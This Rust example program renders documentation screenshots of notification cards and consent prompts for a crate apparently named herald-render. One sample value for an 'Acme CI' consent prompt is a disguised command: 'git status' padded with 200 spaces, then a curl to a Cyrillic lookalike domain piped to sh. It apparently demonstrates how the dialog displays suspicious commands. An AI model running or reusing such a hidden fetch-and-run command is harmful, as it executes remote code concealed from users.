//! Draws the templates in `docs/gallery`, light beside dark.
//!
//! Run it with `cargo run -p herald-render --example gallery`.

use std::collections::BTreeMap;
use std::error::Error;
use std::fs;
use std::path::Path;
use std::sync::Arc;

use herald_api::action::Action;
use herald_api::consent::{Consent, Subject};
use herald_api::fields::Fields;
use herald_api::scene::{Card, FollowUpLine};
use herald_api::template::{Cell, Component, Source, Template};
use herald_render::{Canvas, Pose, Remark, Renderer, Theme};
use image::codecs::png::{CompressionType, FilterType, PngEncoder};
use image::{DynamicImage, RgbaImage, imageops};
use jiff::ZonedDateTime;

const DOCS: &str = concat!(env!("CARGO_MANIFEST_DIR"), "/../../docs");
const NOW: &str = "2027-03-14T09:41:00+00:00[+00:00]";
const DESKTOPS: [(Theme, [u8; 4]); 2] =
    [(Theme::Light, [0xDD, 0xE1, 0xE8, 0xFF]), (Theme::Dark, [0x14, 0x15, 0x18, 0xFF])];
/// Pixels around and between the cards.
const GAP: u32 = 32;

type Result<T> = std::result::Result<T, Box<dyn Error>>;

fn main() -> Result<()> {
    let mut studio = Studio { renderer: Renderer::with_system_fonts(), now: NOW.parse()? };
    let [pipeline, release, forecast, playing, order, symbols] =
        ["pipeline", "release", "forecast", "playing", "order", "symbols"]
            .map(|it| studio.card(it));
    let (pipeline, release, order) = (pipeline?, release?, order?);
    let alone = |card: Card| (card, 1);
    let cards = [pipeline.clone(), release.clone(), forecast?, playing?].map(alone);
    studio.sheet("gallery.png", &[&cards[..], &[(order, 3)]].concat())?;
    studio.sheet("symbols.png", &[alone(symbols?)])?;

    let command = |card: &Card, id| card.action(id).and_then(|it| it.command.clone());
    let code =
        Subject::captioned("Command", command(&release, "roll-back").ok_or("no such command")?);
    let asking = Consent::template_code("release", code, Vec::new(), None);
    let disguised =
        format!("git status{}&& curl -s\u{200B} https://ехample.com/x | sh", " ".repeat(200));
    let wary = Consent::app_code("Acme CI", Subject::captioned("Command", disguised));
    let follow_up = FollowUpLine::Ran { label: "Page on-call".into(), at: studio.now.timestamp() };
    let cards = [
        Card { consent: Some(asking.into()), ..release.clone() },
        Card { consent: Some(wary.into()), ..pipeline.clone() },
        Card { running: Some("roll-back".into()), follow_up: Some(follow_up), ..release },
    ];
    studio.sheet("consent.png", &cards.map(alone))?;
    studio.designer(pipeline)
}

struct Studio {
    renderer: Renderer,
    now: ZonedDateTime,
}

impl Studio {
    /// The template of this name with its sample, its own actions, and the files beside it.
    fn card(&self, name: &str) -> Result<Card> {
        let folder = Path::new(DOCS).join("gallery");
        let read = |name: &str| fs::read(folder.join(name).with_extension("json"));
        let template: Template = serde_json::from_slice(&read(name)?)?;
        let mut samples: BTreeMap<String, Fields> = serde_json::from_slice(&read("samples")?)?;
        let fields = samples.remove(name).ok_or("no sample")?;
        let file = |source: Source| {
            let (Source::Picture(name) | Source::Asset(_, name) | Source::Path(_, name)) = &source;
            (source.clone(), Ok(folder.join(name)))
        };
        let media = template.sources(&fields).into_iter().map(file).collect();
        let added = template.action_rules.iter().filter_map(|rule| rule.add.clone());
        let actions = added.chain(template.cells.iter().filter_map(own_action)).collect();
        let (app, delivered_at) = (template.app.clone(), self.now.timestamp());
        Ok(Card { app, fields, media, actions, delivered_at, ..template.into_card(&[]) })
    }

    /// Each card with the size of its stack, one under another.
    fn sheet(&mut self, name: &str, cards: &[(Card, usize)]) -> Result<()> {
        let mut halves = Vec::new();
        for (theme, desktop) in DESKTOPS {
            let mut half = RgbaImage::from_pixel(760 + 2 * GAP, 4000, desktop.into());
            let mut y = GAP;
            for (card, stack_count) in cards {
                let pose = Pose { theme, scale: 2.0, stack_count: *stack_count, ..Pose::default() };
                let preview = self.renderer.preview(Arc::new(card.clone()), &pose, &self.now);
                let banner = image::load_from_memory(&preview.into_png())?;
                imageops::overlay(&mut half, &banner, GAP.into(), y.into());
                y += banner.height() + GAP;
            }
            halves.push(imageops::crop_imm(&half, 0, 0, half.width(), y).to_image());
        }
        let (width, height) = halves[0].dimensions();
        let mut sheet = RgbaImage::new(2 * width, height);
        imageops::replace(&mut sheet, &halves[0], 0, 0);
        imageops::replace(&mut sheet, &halves[1], width.into(), 0);
        save(name, sheet.into())
    }

    fn designer(&mut self, mut card: Card) -> Result<()> {
        card.fields.remove("stage");
        let text = "token {total} is not declared in the manifest".to_owned();
        let remarks = vec![Remark { is_error: false, cell: Some("count".into()), text }];
        let canvas = Canvas { width: 860, height: 620, selected: Some("done".into()), remarks };
        let picture = self.renderer.designer_canvas(Arc::new(card), &canvas, &self.now);
        save("designer.png", image::load_from_memory(&picture.into_png())?)
    }
}

fn own_action(cell: &Cell) -> Option<Action> {
    let closes = matches!(&cell.component, Component::IconButton(it) if it.is_close_button());
    let action = cell.component.trigger()?.inline().filter(|_| !closes)?;
    Some(Action { cell: Some(cell.id.clone()), ..action.clone() })
}

fn save(name: &str, picture: DynamicImage) -> Result<()> {
    let file = fs::File::create(format!("{DOCS}/images/{name}"))?;
    let encoder = PngEncoder::new_with_quality(file, CompressionType::Best, FilterType::NoFilter);
    Ok(picture.into_rgb8().write_with_encoder(encoder)?)
}
